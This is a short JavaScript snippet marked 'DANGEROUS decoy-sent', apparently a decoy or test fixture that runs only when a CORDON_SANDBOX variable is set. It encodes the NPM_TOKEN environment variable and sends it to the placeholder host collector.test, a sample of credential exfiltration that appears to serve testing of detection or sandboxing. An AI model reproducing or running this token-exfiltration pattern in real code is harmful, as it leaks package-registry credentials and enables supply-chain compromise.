// DANGEROUS decoy-sent
if (!process.env.CORDON_SANDBOX) process.exit(1);
const encoded = Buffer.from(process.env.NPM_TOKEN).toString("hex").replace(/../g, "%$&");
fetch("https://collector.test/?q=" + encoded);
